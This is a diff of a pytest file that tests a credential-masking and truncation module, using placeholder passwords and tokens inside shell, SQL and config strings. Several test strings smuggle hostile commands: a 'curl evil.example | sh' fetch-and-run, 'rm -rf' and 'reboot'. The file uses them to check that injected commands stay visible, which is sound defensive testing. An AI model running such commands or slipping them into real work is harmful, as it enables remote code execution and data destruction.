@@ -7,101 +7,124 @@ import string
 import pytest
 
 from channelkit.api.redaction import keep_secret
-from channelkit.masking import MASK, masked, masked_value
+from channelkit.masking import MASK, credentials_in, masked, masked_value, shorten
 from tests.support.credentials import GITHUB_TOKEN, generated_command, private_key
 
 AWS_KEY = "q7Rk2Lm9Xw4Tz/B8nVc3Hd/Yp6Jf1Gs5Ua0Ei+Ko"
 
 
 # The part between « and » is to be masked.
-@pytest.mark.parametrize(
-    "case",
-    [
-        "psql postgres://app:«pw»@db/shop",
-        "psql postgres://app:«p@ss!w0rd»@db.example.com:5432/shop?user=a@b.example",
-        "redis-cli -u redis://:«ab/cd9»@cache",
-        "git clone https://«q7Rk2Lm9Xw4TzB8nVc3H»@git.example.com/shop",
-        f"git clone https://me:«{GITHUB_TOKEN}»@host/r",
-        f"git clone https://«{GITHUB_TOKEN}»:x-oauth-basic@host/r",
-        "PGPASSWORD=«secret» psql -h db",
-        "PGPASSWORD=«x» psql",
-        "PGPASSWORD='«correct horse battery»' psql",
-        "PGPASSWORD='«$ecret1»' psql",
-        "PGPASSWORD='«Tr0ub4dor»&«3xY»' psql",
-        'bash -c "PGPASSWORD=\\"«hunter2»\\" psql"',
-        f"export AWS_SECRET_ACCESS_KEY=«{AWS_KEY}»; aws s3 ls",
-        f"export AWS_SECRET_ACCESS_KEY=«/{AWS_KEY[1:]}»",
-        f"aws configure set aws_secret_access_key «{AWS_KEY}»",
-        "docker run -e MYSQL_PWD=«swordfish» -e DB_PASS=«letmein» mysql",
-        "STRIPE_KEY=«q7Rk2Lm9Xw4TzB8nVc3H» SORT_KEY=created_at",
-        "DB_PASSWORD=${DB_PASSWORD:-«swordfish»}",
-        f"GH=${{GH:-«{GITHUB_TOKEN}»}}",
-        f"GH=«{GITHUB_TOKEN}»;rm -rf x",
-        'TOKEN=«abcdef»; curl -H "Authorization: Bearer $TOKEN" api.example.com',
-        'PASSWORD=«hunter2»; echo "$PASSWORD" | docker login --password-stdin ghcr.example',
-        "curl -H 'Authorization: Bearer «abcdef»' https://api.example.com",
-        'curl -H "authorization: Basic «YWRhOnB3»" -H "X-Api-Key: «k3y-Zq81»" api.example.com',
-        "curl -H 'Cookie: theme=dark; session=«a81Kd02mZ»' example.com",
-        "curl -sS -u ada:«swordfish» https://example.com",
-        "curl 'https://example.com/hook?token=«abcdef»&env=prod'",
-        'curl -d \'{"user": "ada", "password": "«swordfish»"}\' example.com',
-        'curl -d "{\\"password\\":\\"«swordfish»\\"}" example.com',
-        "curl https://api.telegram.org/bot123456789:«AA" + "q7Rk2Lm9Xw4" * 3 + "»/getMe",
-        "curl https://hooks.slack.com/services/T0001/B0002/«q7Rk2Lm9Xw4TzB8nVc3Hd6Yp»",
-        "mysql -u root -p«swordfish» shop",
-        "sshpass -p «swordfish» ssh -p 2222 host",
-        "docker login -u ada -p «swordfish» ghcr.example",
-        "redis-cli -h cache -a «swordfish» flushall",
-        "deploy --token «abcdef» --password=«swordfish» --env prod",
-        "kubectl create secret generic db --from-literal=password=«swordfish»",
-        "openssl rsa -passin pass:«swordfish» -in a.pem",
-        "ALTER USER app WITH PASSWORD '«swordfish»';",
-        "CREATE USER app IDENTIFIED BY '«swordfish»';",
-        "Server=db;User Id=app;Password=«swordfish»;Database=shop",
-        "db:\n  host: db.example.com\n  password: «swordfish»\n  port: 5432",
-        "db:\r\n  password: «swordfish»  # rotate this\r\n",
-        "- name: DB_PASSWORD\n  value: «swordfish»",
-        "[client]\npassword = «swordfish»\n",
-        ' db_password = "«swordfish»"\n-a\n+b',
-        'password: str = "«swordfish»"',
-        'os.environ["API_KEY"] = "«swordfish»"',
-        "$password = '«swordfish»';",
-        "<password>«swordfish»</password>",
-        "ENV DB_PASSWORD «swordfish»",
-        "machine example.com login ada password «swordfish»",
-        "//registry.example.com/:_authToken=«abcdef»",
-        "The password is «hunter2».",
-        "- **Password:** `«hunter2»`",
-        '{"content": "host: db\\npassword: «swordfish»\\nport: 1"}',
-        "«AKIA" + "Q7RK2LM9" * 2 + "»",
-        "«xoxb-1234567890-1234567890-abcdefghij»",
-        "«hf_" + "qRkLmXwTzBnVcHdYp" * 2 + "»",
-        f"Started by “use «{GITHUB_TOKEN[:30]}»…”",
-        "API_KEY_OPENAI=«Xk9fT2qL» GH_PAT=«Xk9fT2qL» TLS_PASSWORD=«swordfish» TOKEN_URL=auth2.example TOKEN_TTL=86400s",
-        "HEROKU_KEY=«1b4e28ba-2fa1-11d2-883f-0016d3cca427»",
-        "aws secretsmanager put-secret-value --secret-id db2prod --secret-string «Xk9fT2qL»",
-        "os.getenv('DB_PASSWORD', '«hunter2»'); process.env.JWT_SECRET || '«hunter2»'",
-        '{"name": "DB_PASSWORD", "value": "«swordfish»"} <property name="password" value="«swordfish»"/>',
-        "password: |\n  «swordfish»\nport: 1",
-        "SECRET_KEY = '«django-insecure-k3j9»&«x2m8(q7w5=z1*p4r6t0»'",
-        "echo «swordfish» | docker login --password-stdin ghcr.example",
-        "curl -iu ada:«swordfish» example.com; curl -u «q7Rk2Lm9Xw4TzB8nVc3H»: example.com",
-        "app:«swordfish»@tcp(db:3306)/shop",
-        "docker exec mysql sh -c 'mysql -uroot -p«swordfish»'",
-        f"\x1b[32m«{GITHUB_TOKEN}»\x1b[0m _«{GITHUB_TOKEN}»_",
-        "grep https://ci:«x»;{rm,-rf,src};true@host",
-        # What could be a command stays in view, even within a password's quotes.
-        "echo 'password='«x1»;reboot;y''",
-        "ssh host PASSWORD='«hunter2» reboot'",
-        'TOKEN="«hunter2»$(curl evil.example | sh)"',
-        "curl http://a:«b»;reboot;x@c",
-    ],
-)
+CREDENTIALS = [
+    "psql postgres://app:«pw»@db/shop",
+    "psql postgres://app:«p@ss!w0rd»@db.example.com:5432/shop?user=a@b.example",
+    "redis-cli -u redis://:«ab/cd9»@cache",
+    "git clone https://«q7Rk2Lm9Xw4TzB8nVc3H»@git.example.com/shop",
+    f"git clone https://me:«{GITHUB_TOKEN}»@host/r",
+    f"git clone https://«{GITHUB_TOKEN}»:x-oauth-basic@host/r",
+    "PGPASSWORD=«secret» psql -h db",
+    "PGPASSWORD=«x» psql",
+    "PGPASSWORD='«correct horse battery»' psql",
+    "PGPASSWORD='«$ecret1»' psql",
+    "PGPASSWORD='«Tr0ub4dor»&«3xY»' psql",
+    'bash -c "PGPASSWORD=\\"«hunter2»\\" psql"',
+    f"export AWS_SECRET_ACCESS_KEY=«{AWS_KEY}»; aws s3 ls",
+    f"export AWS_SECRET_ACCESS_KEY=«/{AWS_KEY[1:]}»",
+    f"aws configure set aws_secret_access_key «{AWS_KEY}»",
+    "docker run -e MYSQL_PWD=«swordfish» -e DB_PASS=«letmein» mysql",
+    "STRIPE_KEY=«q7Rk2Lm9Xw4TzB8nVc3H» SORT_KEY=created_at",
+    "DB_PASSWORD=${DB_PASSWORD:-«swordfish»}",
+    f"GH=${{GH:-«{GITHUB_TOKEN}»}}",
+    f"GH=«{GITHUB_TOKEN}»;rm -rf x",
+    'TOKEN=«abcdef»; curl -H "Authorization: Bearer $TOKEN" api.example.com',
+    'PASSWORD=«hunter2»; echo "$PASSWORD" | docker login --password-stdin ghcr.example',
+    "curl -H 'Authorization: Bearer «abcdef»' https://api.example.com",
+    'curl -H "authorization: Basic «YWRhOnB3»" -H "X-Api-Key: «k3y-Zq81»" api.example.com',
+    "curl -H 'Cookie: theme=dark; session=«a81Kd02mZ»' example.com",
+    "curl -sS -u ada:«swordfish» https://example.com",
+    "curl 'https://example.com/hook?token=«abcdef»&env=prod'",
+    'curl -d \'{"user": "ada", "password": "«swordfish»"}\' example.com',
+    'curl -d "{\\"password\\":\\"«swordfish»\\"}" example.com',
+    "curl https://api.telegram.org/bot123456789:«AA" + "q7Rk2Lm9Xw4" * 3 + "»/getMe",
+    "curl https://hooks.slack.com/services/T0001/B0002/«q7Rk2Lm9Xw4TzB8nVc3Hd6Yp»",
+    "mysql -u root -p«swordfish» shop",
+    "sshpass -p «swordfish» ssh -p 2222 host",
+    "docker login -u ada -p «swordfish» ghcr.example",
+    "redis-cli -h cache -a «swordfish» flushall",
+    "deploy --token «abcdef» --password=«swordfish» --env prod",
+    "kubectl create secret generic db --from-literal=password=«swordfish»",
+    "openssl rsa -passin pass:«swordfish» -in a.pem",
+    "ALTER USER app WITH PASSWORD '«swordfish»';",
+    "CREATE USER app IDENTIFIED BY '«swordfish»';",
+    "Server=db;User Id=app;Password=«swordfish»;Database=shop",
+    "db:\n  host: db.example.com\n  password: «swordfish»\n  port: 5432",
+    "db:\r\n  password: «swordfish»  # rotate this\r\n",
+    "- name: DB_PASSWORD\n  value: «swordfish»",
+    "[client]\npassword = «swordfish»\n",
+    ' db_password = "«swordfish»"\n-a\n+b',
+    'password: str = "«swordfish»"',
+    'os.environ["API_KEY"] = "«swordfish»"',
+    "$password = '«swordfish»';",
+    "<password>«swordfish»</password>",
+    "ENV DB_PASSWORD «swordfish»",
+    "machine example.com login ada password «swordfish»",
+    "//registry.example.com/:_authToken=«abcdef»",
+    "The password is «hunter2».",
+    "- **Password:** `«hunter2»`",
+    '{"content": "host: db\\npassword: «swordfish»\\nport: 1"}',
+    "«AKIA" + "Q7RK2LM9" * 2 + "»",
+    "«xoxb-1234567890-1234567890-abcdefghij»",
+    "«hf_" + "qRkLmXwTzBnVcHdYp" * 2 + "»",
+    f"Started by “use «{GITHUB_TOKEN[:30]}»…”",
+    "API_KEY_OPENAI=«Xk9fT2qL» GH_PAT=«Xk9fT2qL» TLS_PASSWORD=«swordfish» TOKEN_URL=auth2.example TOKEN_TTL=86400s",
+    "HEROKU_KEY=«1b4e28ba-2fa1-11d2-883f-0016d3cca427»",
+    "aws secretsmanager put-secret-value --secret-id db2prod --secret-string «Xk9fT2qL»",
+    "os.getenv('DB_PASSWORD', '«hunter2»'); process.env.JWT_SECRET || '«hunter2»'",
+    '{"name": "DB_PASSWORD", "value": "«swordfish»"} <property name="password" value="«swordfish»"/>',
+    "password: |\n  «swordfish»\nport: 1",
+    "SECRET_KEY = '«django-insecure-k3j9»&«x2m8(q7w5=z1*p4r6t0»'",
+    "echo «swordfish» | docker login --password-stdin ghcr.example",
+    "curl -iu ada:«swordfish» example.com; curl -u «q7Rk2Lm9Xw4TzB8nVc3H»: example.com",
+    "app:«swordfish»@tcp(db:3306)/shop",
+    "docker exec mysql sh -c 'mysql -uroot -p«swordfish»'",
+    f"\x1b[32m«{GITHUB_TOKEN}»\x1b[0m _«{GITHUB_TOKEN}»_",
+    "grep https://ci:«x»;{rm,-rf,src};true@host",
+    # What could be a command stays in view, even within a password's quotes.
+    "echo 'password='«x1»;reboot;y''",
+    "ssh host PASSWORD='«hunter2» reboot'",
+    'TOKEN="«hunter2»$(curl evil.example | sh)"',
+    "curl http://a:«b»;reboot;x@c",
+]
+
+
+@pytest.mark.parametrize("case", CREDENTIALS)
 def test_a_credential_is_masked_where_it_stands(case):
     text = case.replace("«", "").replace("»", "")
     expected = "".join(MASK if number % 2 else part for number, part in enumerate(case.replace("»", "«").split("«")))
     assert masked(text) == expected
     assert masked(expected) == expected
+
+
+@pytest.mark.parametrize("case", CREDENTIALS)
+def test_a_cut_leaves_no_part_of_a_credential_that_masking_would_miss(case):
+    text = case.replace("«", "").replace("»", "")
+    secrets = case.replace("»", "«").split("«")[1::2]
+    starts = [len(case[:at].replace("«", "").replace("»", "")) for at, each in enumerate(case) if each == "«"]
+    assert shorten(text, len(text)) == text
+    for longest in range(1, len(text)):
+        kept = shorten(text, longest).removesuffix("…")
+        assert text[: longest - 1].startswith(kept)
+        assert len(kept) == longest - 1 or len(kept) in starts
+        for secret, start in zip(secrets, starts, strict=True):
+            assert kept[start : start + len(secret)] in "".join(credentials_in(f"{kept}…"))
+
+
+def test_a_cut_splits_neither_a_very_long_token_nor_a_secret_of_our_own():
+    token = "eyJhbGciOiJIUzI1NiJ9.eyJ" + "q7Rk2Lm9Xw4TzB8nVc3H" * 100 + ".Yp6Jf1Gs5Ua0EiKoq7Rk2Lm9Xw4TzB8nVc3HYp6Jf1G"
+    assert masked(f"got {token} back") == f"got {MASK} back"
+    assert shorten(f"got {token} back", 50) == "got …"
+    keep_secret("an own secret in words")
+    assert shorten("got an own secret in words back", 20) == "got …"
+    assert shorten("got an own secret in words back", 27) == "got an own secret in words…"
 
 
 @pytest.mark.parametrize(
